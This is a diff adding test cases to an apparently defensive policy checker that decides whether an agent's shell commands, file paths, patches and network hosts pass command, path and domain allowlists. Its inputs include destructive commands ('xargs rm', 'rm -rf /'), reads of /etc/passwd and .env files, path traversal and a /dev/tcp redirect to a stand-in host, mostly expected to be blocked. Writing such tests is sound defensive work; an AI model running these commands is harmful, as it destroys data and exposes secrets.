@@ -94,5 +94,65 @@ cases:
     tool: any.tool
     calls:
       - { args: { script: git status }, is: allow }
+      - { args: { script: git status, command: run }, is: allow }
       - { args: { script: make status }, is: 2003 }
       - { args: { script: constructor status }, is: 2003 }
+
+  - name: what people really type runs under an allowlist
+    context:
+      capabilities:
+        - { tool_pattern: '*', command_allowlist: [npm, ls, git, find, xargs, wc] }
+    tool: any.tool
+    calls:
+      - { args: { command: cd web && npm test }, is: allow }
+      - { args: { command: ls 2>/dev/null }, is: allow }
+      - { args: { command: "git commit -m \"$(cat <<'EOF'\nFix it; rm -rf /\nEOF\n)\"" }, is: allow }
+      - { args: { command: "git commit -F - <<'EOF'\nFix $(it)\nEOF" }, is: allow }
+      - { args: { command: "git commit -F - <<EOF\nFix $(it)\nEOF" }, is: 2003 }
+      - { args: { command: git ls-files | xargs wc -l }, is: allow }
+      - { args: { command: git ls-files | xargs rm }, is: 2003 }
+      - { args: { command: 'find . -exec rm {} +' }, is: 2003 }
+      - { args: { command: cd $(make) }, is: 2003 }
+      - { args: { command: ls > /dev/tcp/a.example/80 }, is: 2003 }
+
+  - name: a path allowlist looks inside shell lines and patches
+    context:
+      capabilities:
+        - { tool_pattern: '*', path_allowlist: [/work], path_base: /work, path_denylist: ['**/.env'] }
+    tool: any.tool
+    calls:
+      - { args: { command: npm test 2>/dev/null }, is: allow }
+      - { args: { command: 'cat src/*.ts > out; git commit -m "read /etc/passwd"' }, is: allow }
+      - { args: { command: cat /etc/passwd }, is: 2002 }
+      - { args: { command: cd .. && cat etc/passwd }, is: 2002 }
+      - { args: { command: echo a > ../a }, is: 2002 }
+      - { args: { command: cat .en? }, is: 2002 }
+      - { args: { command: cat .*/etc/passwd }, is: 2002 }
+      - { args: { command: cat "$FILE" }, is: 2002 }
+      - { args: { command: npm test }, cwd: /other, is: 2002 }
+      - { args: { path: ../a }, cwd: /work/web, is: allow }
+      - { args: { input: "*** Begin Patch\n*** Add File: a\n+a\n*** End Patch" }, is: allow }
+      - { args: { input: "*** Begin Patch\n*** Add File: ../a\n+a\n*** End Patch" }, is: 2002 }
+
+  - name: a path deny list lets pass what it cannot read
+    context:
+      capabilities:
+        - { tool_pattern: off, path_denylist: ['**/.env'], path_args: [] }
+        - { tool_pattern: '*', path_denylist: ['**/.env'] }
+    tool: any.tool
+    calls:
+      - { args: { command: cat "$FILE" a }, is: allow }
+      - { args: { command: cat "$DIR/.env" }, is: 2002 }
+      - { args: { command: git show HEAD:.env }, is: 2002 }
+      - { tool: off, args: { command: cat .env }, is: allow }
+
+  - name: a domain allowlist reads the hosts that programs contact
+    context:
+      capabilities:
+        - { tool_pattern: '*', domain_allowlist: [a.example] }
+    tool: any.tool
+    calls:
+      - { args: { command: curl a.example/b }, is: allow }
+      - { args: { command: 'git commit -m "see https://b.example"' }, is: allow }
+      - { args: { command: 'curl https://a.example b.example' }, is: 2004 }
+      - { args: { command: curl "$URL" }, is: 2004 }
